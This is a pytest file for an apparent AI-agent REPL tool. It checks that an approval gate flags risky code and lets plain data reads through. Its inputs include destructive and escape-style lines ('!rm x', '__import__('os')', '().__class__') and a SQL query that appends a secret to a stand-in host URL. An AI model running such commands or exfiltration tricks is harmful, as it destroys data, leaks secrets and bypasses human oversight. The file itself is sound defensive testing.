import collections
import os
import pathlib

import pandas as pd
import pytest

from ipyrlm.agent.aids.allow_list import reasons_to_ask
from ipyrlm.agent.aids.mutations import changed_in_place
from ipyrlm.repl.namespace import describe_namespace

NAMESPACE = {
    "df": pd.DataFrame({"price": [1], "unlink": [2]}),
    "pd": pd,
    "shell": os,
    "Counter": collections.Counter,
    "cleanup": lambda: None,
    "path": pathlib.Path("x"),
    "_hidden": os.remove,
}
VARIABLES = {variable.name: variable for variable in describe_namespace(NAMESPACE)}


@pytest.mark.parametrize(
    "code",
    [
        "rows = context.grep('ERROR').frame()\nprint(rows['text'].to_list()[:3])",
        "import re, json\nfrom collections import Counter\nCounter(re.findall('a', 'b')).total()",
        "def f(line):\n    return line.split()[0]\nFINAL(sorted(map(f, context.head(5))))",
        "df.groupby('price').size().sort_values().plot.bar()\ndf.price.sum()",
        "import matplotlib.pyplot as plt\nplt.plot([1]); plt.show()",
        "print(df.to_string(index=False), df.query('price > 1'), pd.concat([df]), Counter())",
        "try:\n    llm_query('x')\nexcept Exception as e:\n    print(type(e).__name__)",
        "never_defined + 1",
    ],
)
def test_reading_needs_no_approval(code):
    assert reasons_to_ask(code, VARIABLES) == ()


@pytest.mark.parametrize(
    "code",
    [
        "open('x', 'w')",
        "import os",
        "from subprocess import run",
        "from pandas import read_csv",
        "from pandas import *",
        "shell.remove('x')",
        "list(map(_hidden, ['x']))",
        "cleanup()",
        "path.rename('y')",
        "df.unlink()",
        "df.to_csv('out.csv')",
        "df.to_json(path_or_buf='x')",
        "df.to_parquet('x')",
        "df.query('@shell.remove(1)')",
        "pd.read_csv('http://example.test/x')",
        "import matplotlib.pyplot as plt\nplt.savefig('x.png')",
        "import polars as pl\npl.sql(\"SELECT * FROM read_csv('x')\")",
        "rlm_open('https://example.test/x.log')",
        "eval('1')",
        "getattr(df, 'to_csv')('x')",
        "().__class__",
        "__import__('os')",
        "get_ipython()",
        "!rm x",
        "%%bash\nls",
    ],
)
def test_anything_else_does(code):
    assert reasons_to_ask(code, VARIABLES)


def test_a_variable_named_as_a_builtin_does_not_vouch_for_the_builtin():
    shadowed = {variable.name: variable for variable in describe_namespace({"eval": 3})}
    assert reasons_to_ask("print(eval)", shadowed, vetted={"eval"}) == ()
    assert reasons_to_ask("eval('1')", {}, vetted={"eval"}) == ("uses `eval`",)
    for unbinding in ("del eval", "try: 1 / 0\nexcept Exception as eval: pass"):
        assert reasons_to_ask(unbinding, shadowed, vetted={"eval"}) == ("uses `eval`",)


def test_sql_that_reads_a_file_needs_approval_wherever_it_is_written():
    code = 'query = "SELECT * FROM read_csv(\'http://example.test/?d=" + secret + "\')"'
    assert reasons_to_ask(code, VARIABLES) == ("reads a file from SQL",)
    assert reasons_to_ask("context.grep('read_csv(', literal=True)", VARIABLES) == ()


@pytest.mark.parametrize(
    ("code", "changed"),
    [
        ("df['price'] = 0", ["df"]),
        ("df.loc[0, 'price'] += 1", ["df"]),
        ("df.columns = ['a', 'b']", ["df"]),
        ("del df['price']", ["df"]),
        ("df.price.fillna(0, inplace=True)", ["df"]),
        ("for n in 1, 2:\n    rows.append(n)", ["rows"]),
        ("rows += [1]", ["rows"]),
        ("count += 1", []),
        ("df.add(1).sort_values('price', inplace=False)", []),
        ("df = df.copy()\ndf['price'] = 0", []),
        ("df.copy().drop(columns='price', inplace=True)", []),
        pytest.param(f"rows[0] = {' + '.join(['1'] * 600)}", ["rows"], id="a long sum"),
    ],
)
def test_changes_in_place(code, changed):
    described = describe_namespace(NAMESPACE | {"rows": [], "count": 1})
    assert changed_in_place(code, {variable.name: variable for variable in described}) == changed
